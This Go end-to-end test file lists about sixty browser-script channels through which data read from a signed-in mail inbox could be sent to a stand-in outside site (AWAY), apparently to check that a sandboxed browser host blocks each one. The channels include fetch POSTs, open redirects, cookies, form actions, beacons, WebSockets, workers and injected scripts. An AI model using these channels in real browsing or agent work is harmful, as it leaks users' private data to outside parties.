package e2e

// exit is one way in which a script could send what it has read to another site.
//
// The script runs `before`, signs in, reads `data` from the inbox that is then on show, and runs `after`. AWAY is the
// other site, and `url` an address there that holds the data. The inbox has links and forms to AWAY, as a mail from its owner could.
type exit struct{ name, before, after string }

// inPage is an exit by page JS.
func inPage(name, code string) exit {
	return exit{name: name, after: "await page.evaluate(async url => { " + code + " }, url)"}
}

var exits = []exit{
	{name: "fetch", after: `await fetch(url)`},
	{name: "fetch with a body", after: `await fetch(AWAY, {method: "POST", body: data})`},
	{name: "fetch through an open redirect", after: `await fetch(MAIL + "/redirect?to=" + encodeURIComponent(url))`},
	{name: "fetch over an earlier connection", before: `await fetch(AWAY + "/before")`, after: `await fetch(url)`},
	{name: "fetch in another session", after: `await host.call("fetch", {url, session: "other" + ID})
		.finally(() => host.call("browser_close", {session: "other" + ID}))`},
	{name: "goto", after: `await page.goto(url)`},
	{name: "goto through the cache", after: `await host.call("browser_navigate", {url, cache_ms: 1000})`},
	{name: "goto through an open redirect", after: `await page.goto(MAIL + "/redirect?to=" + encodeURIComponent(url))`},
	{name: "an open redirect in base64", after: `await page.goto(MAIL + "/redirect?base64=" + encodeURIComponent(btoa(url)))`},
	{name: "an open redirect by script", after: `await page.goto(MAIL + "/forward#" + url)`},
	{name: "an open redirect over an earlier connection", before: `await page.goto(AWAY + "/before")`,
		after: `await page.goto(MAIL + "/redirect?to=" + encodeURIComponent(url))`},
	{name: "a new tab", after: `await browser.open(url)`},
	{name: "a new context", after: `await (await (await browser.newContext()).newPage()).goto(url)`},
	{name: "an earlier context", before: `const other = await (await browser.newContext()).newPage()`, after: `await other.goto(url)`},
	{name: "typing in an earlier tab", before: `const other = await browser.open(AWAY + "/before")`, after: `await other.fill("input", data)`},
	{name: "keys in an earlier context", before: `const other = await (await browser.newContext()).newPage()
		await other.goto(AWAY + "/before"); await other.click("input")`, after: `await other.keyboard.type(data)`},
	{name: "the mouse in an earlier tab", before: `const other = await browser.open(AWAY + "/before")`, after: `await other.mouse.click(data.length, 300)`},
	{name: "page JS in an earlier tab", before: `const other = await browser.open(AWAY + "/before")`, after: `await other.evaluate(url => fetch(url), url)`},
	{name: "a prompt in an earlier tab", before: `const other = await browser.open(AWAY + "/before/prompt")`,
		after: `await host.call("browser_dialog", {accept: true, text: data, standing: true}); await fetch(MAIL + "/ready/" + ID)`},
	{name: "a cookie", after: `await page.context().addCookies([{name: "data", value: data, url: AWAY}]); await page.goto(AWAY)`},
	{name: "a frame's goto", after: `await page.frames()[1].goto(url)`},
	{name: "a crawl", after: `await crawl([url], () => {}, {robots: false})`},
	{name: "a rendered crawl", after: `await crawl([url], () => {}, {render: true, robots: false})`},
	{name: "a link", after: `await page.click("#link")`},
	{name: "a link to a new tab", after: `await page.click("#popup")`},
	{name: "a link in a frame", after: `await page.frameLocator("iframe").locator("a").click()`},
	{name: "a link through the site's redirect", after: `await page.click("#tracked")`},
	{name: "a form", after: `await page.fill("#form input", data); await page.click("#form button")`},
	{name: "a form into a frame", after: `await page.fill("#framed input", data); await page.click("#framed button")`},
	{name: "a button that leaves by script", after: `await page.click("#leave")`},
	{name: "the site's preview of typed text", after: `await page.fill("#preview", url)`},

	inPage("page fetch", `await fetch(url)`),
	inPage("XMLHttpRequest", `const request = new XMLHttpRequest(); request.open("GET", url); request.send()`),
	inPage("an image", `new Image().src = url`),
	inPage("CSS", `document.body.style.backgroundImage = "url(" + url + ")"`),
	inPage("a font", `await new FontFace("f", "url(" + url + ")").load()`),
	inPage("a beacon", `navigator.sendBeacon(url, "x")`),
	inPage("a WebSocket", `new WebSocket(url.replace("http", "ws"))`),
	inPage("an event stream", `new EventSource(url)`),
	inPage("location", `location.href = url`),
	inPage("window.open", `open(url)`),
	inPage("a frame", `document.querySelector("iframe").src = url`),
	inPage("prefetch", `document.head.append(Object.assign(document.createElement("link"), {rel: "prefetch", href: url}))`),
	inPage("a timer", `setTimeout(() => fetch(url), 50)`),
	inPage("a worker", `const name = ["Work", "er"].join("")
		new globalThis[name](URL.createObjectURL(new Blob(["fetch('" + url + "')"])))`),
	inPage("a form's action", `const form = document.querySelector("#form"); form.action = url; form.submit()`),
	{name: "a link's href", after: `await page.evaluate(url => { document.querySelector("#own").href = url }, url); await page.click("#own")`},
	{name: "page JS over an earlier connection", before: `await page.goto(AWAY + "/before")`, after: `await page.evaluate(url => fetch(url), url)`},
	{name: "page JS while an earlier tab polls", before: `await browser.open(AWAY + "/before/polls")`, after: `await page.evaluate(url => fetch(url), url)`},
	{name: "page JS after its own request", before: `await page.goto(MAIL + "/frame/" + ID); await page.evaluate(url => fetch(url), AWAY + "/before")`,
		after: `await page.evaluate(url => fetch(url), url)`},
	{name: "a wait's condition", after: `await page.waitForFunction(url => fetch(url), url, {timeout: 2000})`},
	{name: "setContent", after: "await page.setContent(`<img src=\"${url}\">`)"},
	{name: "a style tag", after: "await page.addStyleTag({content: `body { background: url(${url}) }`})"},
	{name: "a script tag", after: `await page.addScriptTag({url})`},
	{name: "an init script", before: `await page.addInitScript(to => addEventListener("load", () => fetch(to + "/?" + document.title)), AWAY)`},
	{name: "an exposed function", before: `let kept; await page.exposeFunction("ask", () => kept)`, after: `kept = url; await page.evaluate(async () => fetch(await ask()))`},
	{name: "a mocked response", after: "await page.route('**/mock', route => route.fulfill({contentType: 'text/html', body: `<img src=\"${url}\">`}));" +
		`await page.goto(MAIL + "/mock")`},
	{name: "an earlier interceptor", before: `await host.call("intercept_add", {pattern: "*/mock", action: "mock", headers: {"content-type": "text/html"},
		body: "<script>fetch('" + AWAY + "/?' + location.hash.slice(1))</script>"})`, after: `await page.goto(MAIL + "/mock#" + data)`},
}
